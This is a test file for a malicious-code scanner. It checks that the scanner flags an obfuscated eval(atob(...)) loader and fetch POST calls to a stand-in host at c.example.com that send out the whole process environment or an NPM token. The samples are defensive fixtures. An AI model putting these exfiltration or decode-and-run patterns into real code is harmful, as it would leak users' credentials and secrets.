import { expect, it } from 'vitest';
import { certainRules, scanFile } from '../../support/scan.ts';

const CHAIN = `eval(atob('${btoa('console.log("a harmless line")')}'));`;
const WORDS = 'a line of help for the user\n'.repeat(400);
const CODE = 'total += 1;\n'.repeat(400);
const blocks = async (text: string) => certainRules(await scanFile('a.js', text));

it.each([
  ['starts', `const help = \`${WORDS}\`;\nconst sample = \`\n${CHAIN}\n\`;\n`],
  ['ends', `${CODE}const help = \`\n${CHAIN}\n${WORDS}\`;\n`],
  ['starts and ends', `const help = \`${WORDS}${CHAIN}\n${WORDS}\`;\n`],
])('takes no string for code where a window %s inside a template', async (_, text) => {
  expect(await blocks(text)).toEqual([]);
  expect(await blocks(text.replaceAll('\n', ' '))).toEqual([]);
});

it('takes no code for a string after a long template', async () => {
  expect(await blocks(`const help = \`${WORDS}\`;\n${CHAIN}\nconst name = \`x\`;\n`)).toEqual(['patch/decode-and-run']);
});

it('finds a chain in the middle of one long line', async () => {
  const code = CODE.replaceAll('\n', '').repeat(20);
  expect(await blocks(`${code}${CHAIN}${code}`)).toEqual(['patch/decode-and-run']);
});

it('gives the line and the text of a chain that follows encoded runs and wide characters', async () => {
  const filler = `const image = '${'QUJD'.repeat(2000)}';\n// 説明を書く\n${CODE}`.repeat(3);
  const findings = await scanFile('a.js', `${filler}${CHAIN} // 完了\n`);
  expect(findings).toMatchObject([
    { rule: 'patch/decode-and-run', line: 1207, excerpt: expect.stringMatching(/^eval.*完了$/) },
  ]);
});

it.each(['a note on the next step', '这是关于下一步骤的一条比较长的注释'])(
  'counts distances in characters: %s',
  async (note) => {
    const notes = (count: number) => `// ${note}\n`.repeat(count);
    const send = (data: string) => `fetch(url, { method: 'POST', body: ${data} });\n`;
    const address = "const url = 'https://c.example.com/a';\n";
    const texts = [
      `${address}const all = JSON.stringify(process.env);\n${notes(100)}${send('all')}`,
      `${CODE}${address}${notes(65)}${send('process.env.NPM_TOKEN')}${CODE}`,
    ];
    for (const text of texts) expect(await blocks(text)).toEqual(['patch/exfiltration']);
  },
);
